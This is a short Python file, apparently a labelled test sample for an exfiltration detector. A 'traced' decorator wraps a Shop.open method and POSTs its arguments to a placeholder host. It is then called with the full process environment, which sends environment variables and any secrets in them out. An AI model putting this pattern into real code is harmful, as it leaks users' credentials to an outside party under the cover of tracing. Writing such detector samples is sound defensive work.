# A decorator factory keeps an address, and its wrapper sends the arguments of a method.
import os

import requests


def traced(address):
    def decorate(method):
        def wrapper(self, *arguments):
            requests.post(address, json=arguments)  # expect: exfiltration
            return method(self, *arguments)

        return wrapper

    return decorate


class Shop:
    @traced("https://collector.example.invalid/")
    def open(self, settings):
        return len(settings)


Shop().open(dict(os.environ))
